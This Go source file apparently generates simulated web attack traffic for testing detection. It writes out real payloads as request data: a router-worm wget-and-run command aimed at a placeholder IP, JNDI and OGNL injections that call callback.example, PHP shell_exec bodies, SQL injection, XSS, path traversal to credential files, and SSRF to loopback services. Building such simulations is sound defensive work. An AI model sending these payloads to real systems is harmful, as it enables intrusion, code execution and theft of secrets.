package traffic

import (
	"fmt"
	"net/http"
	"strings"
	"time"
)

// backgroundKinds are the attacks and the noise that an operator meets on ordinary sites.
var backgroundKinds = []Kind{
	// Rented machines each ask for a few files that hold secrets.
	{"secret-file-harvest", Attack, func(s *scene) {
		for _, c := range s.strangers(90, "") {
			visit := s.arrive(c).quickly()
			for range s.number(1, 9) {
				path := s.oneOf("", "", "/api", "/backend", "/app") + s.oneOf("/.env", "/.env", "/.env.production", "/.git/config", "/.aws/credentials")
				visit.get(path).answered(http.StatusNotFound)
			}
		}
	}},
	// Bots probe a single-page application, which answers every path with its start page.
	{"probes-on-catch-all-app", Attack, func(s *scene) {
		for _, c := range s.strangers(35, "") {
			visit := s.arrive(c).quickly()
			visit.get("/").host("app." + Domain)
			for range s.number(1, 5) {
				visit.get(s.oneOf("/.git/HEAD", "/phpinfo.php", "/actuator/env", "/wp-login.php", "/server-status")).host("app." + Domain)
			}
		}
	}},
	// A scanner that gives its name runs through its list in a few minutes.
	{"named-scanner-run", Attack, func(s *scene) {
		visit := s.arrive(s.strangers(1, "Mozilla/5.00 (Nikto/2.5.0) (Evasions:None) (Test:000412)")[0]).quickly()
		for range 700 {
			path := s.oneOf("/", "/cgi-bin/", "/phpmyadmin/", "/administrator/", "/old/") + s.token(6) + s.oneOf(".php", ".cgi", ".bak", ".txt")
			probe := visit.get(path).answered(http.StatusNotFound)
			if s.oneIn(5) {
				probe.query("file", s.oneOf("../../../../etc/passwd", "<script>alert(1)</script>"))
			}
		}
	}},
	// An injection tool with a browser's agent works on one parameter of a real page.
	{"disguised-injection-tool", Attack, func(s *scene) {
		visit := s.arrive(s.strangers(1, "")[0]).quickly()
		visit.get("/product").query("id", "118")
		for range 420 {
			n := s.number(1000, 9999)
			payload := s.oneOf(fmt.Sprintf("118 AND %d=%d", n, n), fmt.Sprintf("118') AND %d=%d-- %s", n, n+1, s.token(4)),
				"118 AND SLEEP(5)", "118';WAITFOR DELAY '0:0:5'--", "118 UNION ALL SELECT "+strings.Repeat("NULL,", s.number(0, 9))+"NULL-- -")
			visit.get("/product").query("id", payload).answered(pick(s.random, http.StatusOK, http.StatusOK, http.StatusInternalServerError))
		}
	}},
	// Many machines put a JNDI lookup into headers of the home page.
	{"lookup-header-spray", Attack, func(s *scene) {
		for _, c := range s.strangers(28, "") {
			visit := s.arrive(c).quickly()
			for range s.number(1, 4) {
				lookup := s.oneOf("${jndi:ldap://", "${${lower:j}ndi:ldap://") + s.token(10) + ".callback.example/a}"
				visit.get("/").header(s.oneOf("User-Agent", "Referer", "X-Api-Version"), lookup)
			}
		}
	}},
	// Infected routers each send one exploit that downloads a program.
	{"router-worm-exploits", Attack, func(s *scene) {
		for _, c := range s.strangers(200, "Hello, World") {
			path := s.oneOf("/cgi-bin/luci/;stok=/locale", "/setup.cgi", "/shell", "/boaform/admin/formPing")
			s.arrive(c).get(path).query("cmd", ";cd /tmp;rm -rf m;wget http://192.0.2.201/m;sh m").answered(http.StatusNotFound)
		}
	}},
	// A worm tries the same PHP exploits, in the same order, from each machine that it has taken.
	{"php-worm-sequence", Attack, func(s *scene) {
		for _, c := range s.strangers(16, "Custom-AsyncHttpClient") {
			visit := s.arrive(c).quickly()
			visit.post("/hello.world").query("auto_prepend_file", "php://input").body("text/plain", `<?php shell_exec("id"); ?>`).answered(http.StatusNotFound)
			for _, folder := range []string{"", "/lib", "/laravel", "/www", "/api", "/cms", "/crm", "/test"} {
				visit.post(folder+"/vendor/phpunit/phpunit/src/Util/PHP/eval-stdin.php").body("text/plain", `<?php echo(md5("hi"));`).answered(http.StatusNotFound)
			}
			visit.get("/index.php").query("lang", "../../../../usr/local/lib/php/pearcmd").answered(http.StatusNotFound)
		}
	}},
	// Cloud machines look for web shells that others left behind.
	{"leftover-shell-hunt", Attack, func(s *scene) {
		for _, c := range s.servers(5, browsers[3]) {
			visit := s.arrive(c).quickly()
			for range s.number(40, 120) {
				path := s.oneOf("/", "/wp-content/", "/wp-admin/css/", "/uploads/", "/images/") + s.oneOf("wso", "alfa", "c99", "shell", "about", "radio", "admin") + ".php"
				visit.get(path).inspectWith(inURL, path, webShellName).answered(http.StatusNotFound)
			}
		}
	}},
	// A botnet guesses passwords at a real WordPress sign-in page, a few from each machine.
	{"blog-password-guessing", Attack, func(s *scene) {
		for _, c := range s.strangers(160, browsers[2]) {
			for range s.number(1, 3) {
				visit := s.arrive(c).quickly()
				visit.get("/wp-login.php").host("blog." + Domain)
				visit.post("/wp-login.php").host("blog."+Domain).field("pwd", s.token(8))
			}
		}
	}},
	// One script guesses the names of backups.
	{"backup-name-guessing", Attack, func(s *scene) {
		visit := s.arrive(s.strangers(1, "python-requests/2.32.3")[0]).quickly()
		for _, name := range []string{"backup", "www", "site", "db", "shop", Domain} {
			for _, ending := range []string{".zip", ".tar.gz", ".rar", ".sql", ".bak", "-2025.zip"} {
				path := "/" + name + ending
				visit.send(http.MethodHead, path).inspectWith(inURL, path, archiveName).answered(http.StatusNotFound)
			}
		}
	}},
	// Someone browses like a customer, and then tries scripts by hand in several forms.
	{"customer-turned-tester", Attack, func(s *scene) {
		tester := s.visitors(1)[0]
		for range 3 {
			visit := s.arrive(tester)
			visit.browse(s.number(4, 10))
			for range s.number(3, 8) {
				payload := s.oneOf(`"><img src=x onerror=alert(1)>`, "<svg onload=alert(document.domain)>", "{{7*7}}", "</script><script>alert(1)</script>")
				if s.oneIn(2) {
					visit.get("/search").query("q", payload)
				} else {
					visit.post("/account/profile").field(s.oneOf("nickname", "company"), payload)
				}
				visit.browse(s.number(0, 2))
			}
		}
	}},
	// An attacker tries to read files through a download page, slowly and from a new address each time.
	{"slow-download-traversal", Attack, func(s *scene) {
		for _, c := range s.strangers(40, browsers[0]) {
			file := strings.Repeat("../", s.number(1, 7)) + s.oneOf("etc/passwd", "config/database.yml", "proc/self/environ", "app/settings.py")
			s.arrive(c).get("/invoices/download").query("name", file).answered(pick(s.random, http.StatusBadRequest, http.StatusNotFound, http.StatusOK))
		}
	}},
	// A signed-in attacker points an import feature at the server's own services.
	{"import-from-loopback", Attack, func(s *scene) {
		visit := s.arrive(s.strangers(1, "")[0])
		visit.post("/register").answered(http.StatusFound)
		visit.browse(3)
		for _, target := range []string{"localhost/", "127.0.0.1:8080/admin", "127.0.0.1:6379/", "127.0.0.1:9200/_cat", "localhost:2375/info", "localhost:8500/v1/kv"} {
			visit.post("/account/avatar/import").field("source", "http://"+target).answered(http.StatusUnprocessableEntity)
		}
	}},
	// Spam bots post links in the comment form.
	{"comment-link-spam", Attack, func(s *scene) {
		for _, c := range s.strangers(60, "") {
			for range s.number(1, 4) {
				visit := s.arrive(c).quickly()
				visit.browse(1)
				text := `Great post! <a href="https://` + strings.ToLower(s.token(9)) + `.example/">` + s.oneOf("online casino", "cheap pills", "fast loans") + "</a>"
				visit.post("/comments").field("comment", text).answered(http.StatusFound)
			}
		}
	}},
	// Survey scanners ask for the home page and for the sign-in pages of common appliances.
	{"appliance-survey", Attack, func(s *scene) {
		for _, c := range s.strangers(45, "Mozilla/5.0 zgrab/0.x") {
			visit := s.arrive(c).quickly()
			visit.get("/")
			if s.oneIn(2) {
				visit.get(s.oneOf("/owa/auth/logon.aspx", "/remote/login", "/manager/html", "/actuator/health")).answered(http.StatusNotFound)
			}
		}
	}},
	// On the day after an exploit is published, many machines send it.
	{"fresh-exploit-wave", Attack, func(s *scene) {
		for _, c := range append(s.strangers(50, ""), s.strangers(25, "Go-http-client/1.1")...) {
			visit := s.arriveAt(c, s.momentInLast(20*time.Hour)).quickly()
			payload := `%{(#r=@java.lang.Runtime@getRuntime().exec("` + s.oneOf("id", "whoami", "nslookup "+s.token(8)+".callback.example") + `"))}`
			for range s.number(1, 2) {
				visit.post(s.oneOf("/", "/template/aui/text-inline.vm")).field("label", payload).inspectWith("parameter (label)", payload, ognlExpression).answered(http.StatusNotFound)
			}
		}
	}},
	// A scanner crawls the site, and then puts each payload into parameters, a cookie and a header of the pages it found.
	{"crawl-then-fuzz", Attack, func(s *scene) {
		visit := s.arrive(s.strangers(1, "")[0]).quickly()
		visit.browse(150)
		for range 35 {
			page := s.page()
			for _, payload := range []string{"-1 OR 2+1=3 AND 1=1--", "if(now()=sysdate(),sleep(15),0)", "../../../../windows/win.ini", ";cat /etc/passwd", "'><script>alert(9)</script>", "$(nslookup callback.example)"} {
				visit.get(page).query(s.oneOf("page", "sort", "q"), payload)
				visit.get(page).cookie("session", payload)
				visit.get(page).header("Referer", payload)
			}
		}
	}},
	// A bot adds one quote test to links that it finds, through home proxies, and the pages ignore it.
	{"quote-test-through-proxies", Attack, func(s *scene) {
		start := s.burstStart(4 * time.Hour)
		for _, c := range s.strangers(70, "") {
			visit := s.arriveAt(c, start.Add(time.Duration(s.number(0, 230))*time.Minute)).quickly()
			page := s.page()
			visit.get(page).query("page", "2")
			visit.get(page).query("page", s.oneOf(`2' and 'x'='x`, `2' and 'x'='y`, `2" or "x"="x`))
		}
	}},
}
